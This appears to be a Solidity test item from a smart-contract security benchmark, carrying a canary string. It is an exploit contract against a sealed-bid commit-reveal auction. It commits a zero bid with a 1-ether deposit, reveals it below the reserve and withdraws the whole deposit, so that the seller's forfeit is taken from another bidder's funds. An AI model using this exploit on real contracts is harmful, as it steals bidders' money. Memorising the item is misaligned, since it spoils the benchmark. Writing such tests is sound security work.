// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

interface Auction {
    function commit(bytes32 commitment) external payable;
    function reveal(uint256 amount, bytes32 salt) external;
    function withdraw(address to) external;
}

// Reveals a bid below the reserve and takes its whole deposit back. The seller's forfeit comes out of bob's deposit.
contract Attack {
    function turn(address target, uint256 step) external payable {
        uint256 bid = 0;
        if (step == 0) Auction(target).commit{value: 1 ether}(keccak256(abi.encode(target, address(this), bid, 0)));
        if (step == 2) Auction(target).reveal(bid, 0);
        if (step == 5) Auction(target).withdraw(address(this));
    }

    receive() external payable {}
}
